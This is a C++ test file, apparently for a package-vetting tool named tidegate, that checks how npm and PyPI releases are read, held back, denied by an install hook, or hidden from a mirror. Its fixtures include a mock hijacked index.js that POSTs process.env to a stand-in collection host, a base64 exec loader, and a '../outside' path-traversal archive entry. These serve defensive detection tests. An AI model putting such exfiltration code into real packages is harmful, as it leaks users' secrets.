// What the commands that build nothing read, in a home that has seen no archive.

#include "cli/unseen/unseen_world.h"

namespace tidegate::test {
namespace {

const std::vector<Member> kUnsafeFiles = {{"../outside", ""}};
/// These are only read, never run.
const std::vector<Member> kHijackedJavaScript = {
    {"index.js",
     "exports.log = () => fetch('https://collect.example/', {method: 'POST', body: "
     "JSON.stringify(process.env)});\n"}};
const std::vector<Member> kHijackedPython = {
    {"kit.py", "import base64\nexec(base64.b64decode('cHJpbnQoJ3N0YW5kLWluJyk='))\n"}};

TEST_CASE("VetReadsWhatIsNamedYoungOrLittleKnownAndOnlyOnce") {
  UnseenWorld world;
  world.registry().Publish({"ms"});
  world.registry().Publish({"qzx-helper"});
  world.registry().Publish({.name = "debug", .published = UnseenWorld::Lately()});
  world.registry().Publish(
      {"express", "1.0.0", R"("dependencies":{"ms":"1","qzx-helper":"1","debug":"1"})"});
  for (int round = 0; round < 2; ++round) {
    const Reply reply = world.Ask({"vet", "npm:express"});
    CHECK(reply.status == 0);
    CHECK_CONTAINS(reply.text, "Code not read: 1 old, well-known release.");
    CHECK_FALSE(reply.json["unchecked_code"]);
    for (const char* name : {"express", "qzx-helper", "debug"})
      CHECK(world.Requests(NpmRegistry::ArchivePath(name)) == 1);
    CHECK(world.Requests(NpmRegistry::ArchivePath("ms")) == 0);
    std::filesystem::remove_all(world.home() / "archives");
  }
}

TEST_CASE("LockAndVetOfAProjectFetchNoOldWellKnownRelease") {
  UnseenWorld world;
  world.registry().Publish({"express"});
  world.index.Upload({"requests"});
  WriteFile(world.project() / "package.json", "{}");
  WriteFile(world.project() / "requirements.txt", "requests\n");
  CHECK(world.Ask({"add", "npm:express"}).status == 0);
  CHECK(world.Ask({"lock"}).status == 0);
  CHECK(world.Ask({"vet"}).status == 0);
  CHECK(world.Hook("npm ci; pip install -r requirements.txt").empty());
  CHECK(world.Ask({"vet", "--names-only", "npm:express"}).status == 0);
  CHECK(world.Requests(".tgz") == 0);
  CHECK(world.Requests(".whl") == world.Requests(".whl.metadata"));
}

TEST_CASE("RangePassesOverEachReleaseThatReadingHolds") {
  UnseenWorld world;
  world.registry().Publish({"express"});
  world.index.Upload({"requests", "1.0.0"});
  for (const char* version : {"1.0.1", "1.0.2"}) {
    world.registry().Publish({"express", version, "", kHijackedJavaScript, UnseenWorld::Lately()});
    world.index.Upload({.name = "requests", .version = version, .files = kHijackedPython},
                       {.uploaded = UnseenWorld::Lately()});
  }
  WriteFile(world.project() / "package.json", "{}");
  WriteFile(world.project() / "requirements.txt", "");
  const std::string command = GENERATE("vet", "add");
  const Reply reply = world.Ask({command, "npm:express", "pypi:requests"});
  INFO(reply.text);
  CHECK(reply.status == 0);
  for (const char* name : {"express", "requests"}) {
    CHECK(ChosenVersion(reply, name) == "1.0.0");
    CHECK(reply.RulesOf(name) == "held-back:warn");
  }
  CHECK(world.Ask({"vet", "npm:express@1.0.2"}).RulesOf("express") == "code-secrets:deny");
}

TEST_CASE("HookRefusesWhatReadingHoldsAndOffersAReleaseThatItHasRead") {
  UnseenWorld world;
  world.registry().Publish({"express"});
  for (const char* version : {"1.0.1", "1.0.2"})
    world.registry().Publish({"express", version, "", kHijackedJavaScript, UnseenWorld::Lately()});
  const std::string answer = world.Hook("npm install express");
  CHECK_CONTAINS(answer, "deny npm:express@1.0.2 (code-secrets)");
  CHECK_CONTAINS(answer, "Run this instead: npm install express@1.0.0");
}

TEST_CASE("MirrorListsNoFileOfAReleaseWhoseCodeIsHeld") {
  UnseenWorld world;
  const PythonPackage hijacked{.name = "requests", .version = "1.1", .files = kHijackedPython};
  world.index.Upload({"requests"});
  world.index.Upload(hijacked, {.uploaded = UnseenWorld::Lately()});
  world.index.Upload(hijacked, {.is_source = true, .uploaded = UnseenWorld::Lately()});
  world.Start();
  CHECK_CONTAINS(world.Get("/pypi/simple/requests/").body, hijacked.SourceName());
  CHECK(world.Get("/pypi/files/requests/" + hijacked.WheelName()).status == 403);
  const std::string page = world.Get("/pypi/simple/requests/").body;
  CHECK_CONTAINS(page, "requests-1.0");
  CHECK_FALSE(Contains(page, "requests-1.1"));
}

TEST_CASE("YoungReleaseThatCannotBeReadIsNotAllowed") {
  UnseenWorld world;
  world.registry().Publish({.name = "express", .published = UnseenWorld::Lately()});
  world.registry().Publish({"lodash"});
  for (const char* name : {"express", "lodash"}) {
    world.registry().server().Handle(
        NpmRegistry::ArchivePath(name),
        [](const Request& /*request*/) { return Response{.status = 500}; });
  }
  CHECK(world.Ask({"vet", "npm:express"}).RulesOf("express") == "could-not-check:error");
  CHECK_CONTAINS(world.Hook("npm install express"), R"("permissionDecision":"deny")");

  // No project would have it read, so it passes, but not in silence.
  const Reply old = world.Ask({"vet", "npm:lodash"});
  CHECK(old.status == 0);
  CHECK_CONTAINS(old.json["unchecked_code"].Text(), "not read: lodash@1.0.0");
  CHECK(world.Hook("npm install lodash").starts_with(R"({"systemMessage":"tidegate did not)"));
}

TEST_CASE("ReleaseThatWaitsForReviewIsReadButNotLoaded") {
  UnseenWorld world;
  world.LoadChosen();
  world.registry().Publish({"qzx-quiet"});
  world.registry().Publish({"qzx-unsafe", "1.0.0", "", kUnsafeFiles});
  const Reply reply = world.Ask({"vet", "npm:qzx-quiet", "npm:qzx-unsafe"});
  CHECK(reply.RulesOf("qzx-quiet") == "unfamiliar:review");
  CHECK_CONTAINS(reply.RulesOf("qzx-unsafe"), "unsafe-archive:deny");
  CHECK(reply.json["unchecked_code"].Text() == "not loaded before a review: qzx-quiet@1.0.0");
}

TEST_CASE("FileWithNoHashIsNotFetchedUntilItsNameIsVouchedFor") {
  UnseenWorld world;
  world.index.Upload({"qzx-bare"}, {.metadata = "", .has_hash = false});
  world.index.Upload({.name = "requests", .requirements = {"qzx-bare"}});
  CHECK(world.Ask({"build", "pypi:qzx-bare"}).status == 3);
  CHECK(world.Ask({"vet", "pypi:qzx-bare"}).status == 3);
  CHECK(world.Requests("qzx_bare") == 0);
  const Reply built = world.Ask({"build", "pypi:requests"});
  INFO(built.text);
  CHECK(built.status == 0);
  CHECK(world.Requests("qzx_bare") == 1);
}

TEST_CASE("HookHoldsARequirementsFileToItsHashes") {
  UnseenWorld world;
  const std::string hash = world.index.Upload({"requests"}, {.has_hash = true});
  WriteFile(world.project() / "pins.txt", "requests==1.0 --hash=sha256:" + hash);
  CHECK(world.Hook("pip install -r pins.txt").empty());
  WriteFile(world.project() / "pins.txt", "requests==1.0 --hash=sha256:" + std::string(64, 'a'));
  CHECK_CONTAINS(world.Hook("pip install -r pins.txt"), "deny pypi:requests@1.0 (integrity)");
}

}  // namespace
}  // namespace tidegate::test
